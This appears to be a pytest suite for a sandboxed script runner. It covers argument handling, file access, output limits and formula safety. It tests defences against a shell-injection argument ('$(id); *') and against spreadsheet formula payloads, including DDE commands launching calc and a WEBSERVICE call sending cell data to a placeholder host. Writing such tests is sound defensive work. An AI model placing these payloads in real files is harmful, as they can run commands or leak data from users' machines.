"""run_script and run_python, under bubblewrap."""

import itertools
import json

import pytest

from skillkeep.skills.sandbox_contents import MODULES
from support.api import followed
from support.files import prose
from support.model import offered_tools
from support.scripts import BOTH, deliver, printed, publish, python, run, script

pytestmark = pytest.mark.usefixtures("sandbox")

FILES = {
    "scripts/echo.py": "import sys\nprint(sys.argv[1:], sys.stdin.read())",
    "scripts/upper.sh": '\ufeff#!/bin/sh\r\ntr a-z A-Z < "$1" > up.txt\r\nrm "$1"\r\nexit 3\r\n',
    "scripts/rate.py": "import common\nprint(common.RATE)",
    "scripts/common.py": "import os\nRATE = open(os.path.dirname(__file__) + '/rate.txt').read()",
    "scripts/rate.txt": "19",
    "scripts/app.js": "console.log(6 * process.argv[2])",
    "scripts/app.rb": "",
    "other/hidden.py": "print('ran')",
}


@pytest.fixture(autouse=True)
def _coach(api):
    publish(api, FILES)


def test_arguments_and_input_reach_a_script_with_no_shell_between(api, model):
    _, [result] = run(api, model, script("echo.py", "$(id); *", 3, stdin="größe"))
    assert printed(result) == "['$(id); *', '3'] größe"


def test_a_shell_script_saved_on_windows_changes_the_work_folder(api, model):
    calls = script("upper.sh", "a.txt"), deliver("up.txt"), deliver("a.txt")
    answer, results = run(api, model, *calls, files=[{"name": "a.txt", "text": "abc"}])
    assert results[0].startswith('exitStatus: 3\nchanged: ["up.txt"]\nremoved: ["a.txt"]')
    assert [followed(file["url"]).text for file in answer["files"]] == ["ABC"]


@pytest.mark.parametrize("name", ["rate.py", "${CLAUDE_SKILL_DIR}/scripts/rate.py"])
def test_a_script_finds_its_modules_and_data(api, model, name):
    assert printed(run(api, model, ("run_script", {"script": name}))[1][0]) == "19"


def test_an_argument_may_name_a_declared_file(api, model):
    _, [result] = run(api, model, script("echo.py", "--rates=$SKILL_DIR/scripts/rate.txt"))
    assert printed(result) == "['--rates=../skill/scripts/rate.txt']"


def test_only_a_declared_script_with_an_interpreter_runs(api, model):
    names = ["other/hidden.py", "scripts/rate.txt", "scripts/app.rb", "mine.py", "/bin/sh"]
    calls = [("run_script", {"script": name}) for name in names]
    _, results = run(api, model, *calls, files=[{"name": "mine.py", "text": "print(1)"}])
    assert {json.loads(result)["error"] for result in results} == {"invalid_request"}


def test_every_library_that_check_counts_on_can_be_imported(api, model):
    code = f"import {', '.join(MODULES)}\nprint(numpy.ones(3).sum())"
    assert printed(run(api, model, python(code))[1][0]) == "3.0"


def test_a_callers_formula_that_code_copies_into_a_table_is_delivered_as_text(api, model):
    code = "open('out.csv', 'w', encoding='utf-8-sig').write(open('in.txt').read() + ',-1.5e-05')"
    files = [{"name": "in.txt", "text": "=cmd|x!A0"}]
    answer, _ = run(api, model, python(code), deliver("out.csv"), files=files)
    assert followed(answer["files"][0]["url"]).content == "\ufeff'=cmd|x!A0,-1.5e-05".encode()


def test_a_workbook_is_refused_if_a_formula_reaches_outside_it(api, model):
    harmful = ["=cmd|'/c calc'!A0", '=_xlfn.WEBSERVICE("//a.example/"&B2)', '=1+importxml (A2,"a")']
    honest = ["=SUM('a|b'!A1,Deals[x|y])&\"CALL(|\"", "=RECALL(1)", '=HYPERLINK("//a.example")']
    code = """
import openpyxl
for at, cell in enumerate(open('in.txt').read().splitlines()):
    book = openpyxl.Workbook(); book.active.append([cell]); book.save(f'{at}.xlsx')
"""
    files = [{"name": "in.txt", "text": "\n".join([*harmful, *honest])}]
    # Twice, since the model first hears that a formula has no value.
    calls = [deliver(f"{at}.xlsx") for at in (0, 1, 2, 3, 3, 4, 4, 5)]
    answer, heard = run(api, model, python(code), *calls, files=files)
    assert [file["name"] for file in answer["files"]] == ["3.xlsx", "4.xlsx", "5.xlsx"]
    assert "Store that cell as text" in heard[1]


def test_documents_are_copied_in_and_count_as_sources(api, model):
    api.put_folder({"a/n.txt": "2", "b/n.txt": "3"})
    code = "print(open('n.txt').read(), open('data/b/n.txt').read())"
    answer, [result] = run(api, model, python(code, documents=["/data/a/n.txt", "/data/b/n.txt"]))
    assert (printed(result), answer["sources"]) == ("2 3", ["/data/a/n.txt", "/data/b/n.txt"])


def test_an_attached_document_that_only_a_script_reads_is_a_source(api, model):
    api.put("/data/n.txt", "2")
    answer, _ = run(api, model, python("open('n.txt').read()"), files=[{"id": "/data/n.txt"}])
    assert answer["sources"] == ["/data/n.txt"]


def test_documents_are_only_those_that_the_key_may_read(api, model):
    api.put_folder({"hr/pay.txt": "9"})
    ids = ("/data/hr/pay.txt", "coach/SKILL.md")
    confined = api.new_key("run", paths=["/skills"])
    _, results = run(confined, model, *(python("print(1)", documents=[one]) for one in ids))
    assert [json.loads(result)["error"] for result in results] == ["not_found", "skill_sealed"]


def test_only_the_work_folder_lasts_between_calls_and_turns(api, model):
    first, _ = run(api, model, python("open('a', 'w').write('1'); open('/tmp/b', 'w')"))
    look = python("import os; print(os.listdir(), os.path.exists('/tmp/b'))")
    assert printed(run(api, model, look, previousRunId=first["runId"])[1][0]) == "['a'] False"
    assert printed(run(api, model, look)[1][0]) == "[] False"


def test_long_output_keeps_its_start_and_its_end(api, model):
    output = printed(run(api, model, python("print('first', 'x' * 900_000, 'last')"))[1][0])
    assert (output[:5], output[-4:], 19_990 < len(output) <= 20_000) == ("first", "last", True)


def test_a_script_may_be_in_javascript(api, model):
    assert printed(run(api, model, script("app.js", "7"))[1][0]) == "42"


def test_the_caller_gets_the_time_and_no_name(api, model):
    answer, _ = run(api, model, script("rate.py"), python("import time; time.sleep(0.2)"))
    traced = api.call("get_run", runId=answer["runId"], trace=True)
    assert traced["usage"]["scriptSeconds"] >= 0.2
    assert traced["trace"][0]["calls"] == [
        {"tool": "run_script", "status": "ok"},
        {"tool": "run_python", "status": "ok"},
    ]


@pytest.mark.parametrize(
    ("more", "is_on", "tools", "sentence"),
    [
        (BOTH, True, {"run_script", "run_python", "read_work_file"}, "Run the skill's scripts"),
        (
            "  scripts: scripts/*\n  python: false\n",
            True,
            {"run_script", "read_work_file"},
            "Run the skill's scripts",
        ),
        ("  python: true\n", True, {"run_python", "read_work_file"}, "cannot run its scripts"),
        ("  python: false\n", True, set(), "no web or scripts"),
        (BOTH, False, set(), "no web or scripts"),
    ],
)
def test_the_model_has_what_the_author_and_the_server_allow(
    api, model, stack, sandbox, more, is_on, tools, sentence
):
    publish(api, FILES, more=more)
    stack.set_sandbox(sandbox if is_on else None)
    _, results = run(api, model, script("rate.py"), python("print(1)"))
    always = {"read_skill_file", "deliver_file"}
    editing = {"write_work_file", "edit_work_file", "view_file"} if tools else set()
    assert offered_tools(model.requests[0]) - always == tools | editing
    assert sentence in model.requests[0]["system"][0]["text"]
    assert ["exitStatus" in one for one in results] == [
        "run_script" in tools,
        "run_python" in tools,
    ]


def test_each_run_and_kind_of_call_is_a_tenant_of_its_own(api, model, aws):
    for _ in range(2):
        run(api, model, script("rate.py"), python("1"), script("rate.py"))
    ids = [call.parameters["TenantId"] for call in aws.everything if "TenantId" in call.parameters]
    in_turn = [tenant for tenant, _ in itertools.groupby(ids)]
    assert [in_turn.index(one) for one in in_turn] == [0, 1, 0, 3, 4, 3]


@pytest.mark.parametrize("is_callers", [True, False])
def test_a_result_may_repeat_the_callers_columns_though_the_skill_has_them(api, model, is_callers):
    columns = ",".join(prose(40).split())
    publish(api, {"scripts/head.py": f"open('out.csv', 'w').write({columns!r})"})
    files = [{"name": "in.csv", "text": f"{columns}\n1" if is_callers else "a\n1"}]
    listing = python("import os; print('out.csv' in os.listdir())")
    answer, heard = run(api, model, script("head.py"), listing, deliver("out.csv"), files=files)
    assert (printed(heard[1]), len(answer["files"])) == (str(is_callers), int(is_callers))


def test_the_model_hears_that_its_code_changed_a_delivered_file(api, model):
    first, second = (python(f"open('a.txt', 'w').write('{text}')") for text in ("Ann", "Anne"))
    _, results = run(api, model, first, deliver("a.txt"), second)
    told = 'deliver again, or the user gets the old one: ["a.txt"]'
    assert [told in result for result in results] == [False, False, True]


def test_a_file_with_no_text_is_left_to_code(api, model):
    reading = "read_work_file", {"path": "a.xls"}
    _, [result] = run(api, model, reading, files=[{"name": "a.xls", "base64": "0M8R4AAA"}])
    assert "Open it with code" in result
